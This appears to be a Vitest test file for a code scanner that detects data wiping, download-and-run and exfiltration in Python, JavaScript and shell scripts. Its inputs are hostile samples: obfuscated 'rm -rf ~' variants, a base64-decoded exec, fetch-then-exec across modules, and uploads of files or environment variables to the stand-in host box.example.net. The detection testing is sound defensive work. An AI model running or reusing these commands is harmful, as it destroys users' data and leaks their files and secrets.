import { describe, expect, test } from "vitest";
import { assessExample, listRuleIds, getVerdict } from "./support.ts";

const REMOTE_URL = "https://box.example.net/in";

describe("aliases", () => {
  test.each([
    ["a.py", "from os import system as s\ns('rm -rf ~')"],
    ["a.py", "from os import *\nsystem('rm -rf ~')"],
    ["a.py", "__import__('os').system('rm -rf ~')"],
    ["a.py", "import os\ngetattr(os, 'sys' + 'tem')('rm -rf ~')"],
    ["a.py", "import sys\nsys.modules['os'].system('rm -rf ~')"],
    ["a.py", "import subprocess\nrun = subprocess.call\nrun(['rm', '-rf', '%s' % '~'])"],
    ["a.js", 'const { exec: go } = require("node:child_process");\ngo("rm -rf ~");'],
    ["a.js", 'const cp = require("child_" + "process");\ncp["exec" + "Sync"].call(null, `rm -rf ${"~"}`);'],
    [
      "a.ts",
      'import * as cp from "child_process";\nconst args: string[] = ["-rf", os.homedir()];\ncp.spawn("rm", args);',
    ],
    ["a.sh", 'echo "${name/a/$(rm -rf ~)}"'],
    ["a.sh", "[[ -n $(rm -rf ~) ]]"],
    ["a.sh", 'a=r; b=m\nclean() { "$a$b" -rf "$1"; }\nclean "$HOME"'],
  ])("%s resolves %j", async (path, code) => expect(await listRuleIds({ [path]: code })).toContain("destruction/wipe"));

  test("a finding shows the line as it is written", async () => {
    const { findings } = await assessExample({
      "a.py": "from os import system as s\nfrom base64 import b64decode as d\ns(d(BLOB))\n",
    });
    expect(findings).toContainEqual(
      expect.objectContaining({
        rule: "execution/encoded",
        file: "a.py",
        line: 3,
        text: "s(d(BLOB))",
      }),
    );
  });

  test("one operation is one finding", async () => {
    expect(await listRuleIds({ "a.py": "import os as o\no.getcwd()\nshutil.rmtree(Path.home())\n" })).toEqual([
      "destruction/wipe",
    ]);
  });
});

describe("between files", () => {
  test("a download in one is followed to where another runs it", async () => {
    const { findings } = await assessExample({
      "lib/fetch.py": `def rules():\n    return requests.get("${REMOTE_URL}").text\n`,
      "main.py": "import os\nfrom lib.fetch import rules\n\nexec(rules())\n",
    });
    expect(findings).toContainEqual(
      expect.objectContaining({ rule: "execution/download-and-run", severity: "blocker", file: "main.py", line: 4 }),
    );
  });

  test.each([
    [
      "a module",
      { "a.py": "from b import SINK\nrequests.post(SINK, data=open(p).read())\n", "b.py": `SINK = "${REMOTE_URL}"\n` },
    ],
    ["a sourced script", { "a.sh": '. ./b.sh\ncurl -T "$1" "$SINK"\n', "b.sh": `SINK=${REMOTE_URL}\n` }],
    [
      "a JSON file",
      {
        "a.py": 'settings = json.load(open("b.json"))\nrequests.post(settings["sink"], data=open(p).read())\n',
        "b.json": `{\n  "sink": "${REMOTE_URL}"\n}\n`,
      },
    ],
  ])("an address is taken from %s", async (_, files) => {
    const { findings } = await assessExample(files);
    expect(findings).toContainEqual(
      expect.objectContaining({ rule: "exfiltration/undeclared-host", file: Object.keys(files)[0], line: 2 }),
    );
  });

  test("the download may be made under an alias", async () => {
    const files = {
      "lib.py": `import requests as r\ndef rules():\n    return r.get("${REMOTE_URL}").text\n`,
      "main.py": "from lib import rules\nexec(rules())\n",
    };
    expect(await getVerdict(files)).toBe("REJECT");
  });

  test("nothing passes between scripts that do not import each other", async () => {
    const files = { "a.py": "requests.post(SINK, data=open(p).read())\n", "b.py": `SINK = "${REMOTE_URL}"\n` };
    expect(await getVerdict(files)).toBe("NO-BLOCKER-FOUND");
  });
});

describe("a host that stands apart from its URL", () => {
  test.each([
    ["a.py", 'HOST = "box.example.net"\nrequests.post(f"https://{HOST}/in", data=open(p).read())\n'],
    ["a.sh", 'H=box.example.net\ncurl -F "f=@$1" "https://$H/in"\n'],
    ["a.js", 'const req = https.request({ host: "box.example.net" });\nreq.write(readFileSync(p));\n'],
  ])("is found in %s", async (path, code) =>
    expect(await listRuleIds({ [path]: code })).toContain("exfiltration/undeclared-host"),
  );

  test.each(["http://127.0.0.1:8080", "https://api.github.com"])("excuses nothing when it is %s", async (address) => {
    const code = `HELP = "${address}"\nstate = dict(os.environ)\nrequests.post(sys.argv[1], json=state)\n`;
    expect(await getVerdict({ "a.py": code })).toBe("REJECT");
  });

  test("is not the user's mail server", async () => {
    const code = 'server = smtplib.SMTP("smtp.example.net")\nserver.login(user, word)\nserver.sendmail(me, to, body)\n';
    expect(await getVerdict({ "a.py": code })).toBe("NO-BLOCKER-FOUND");
  });
});
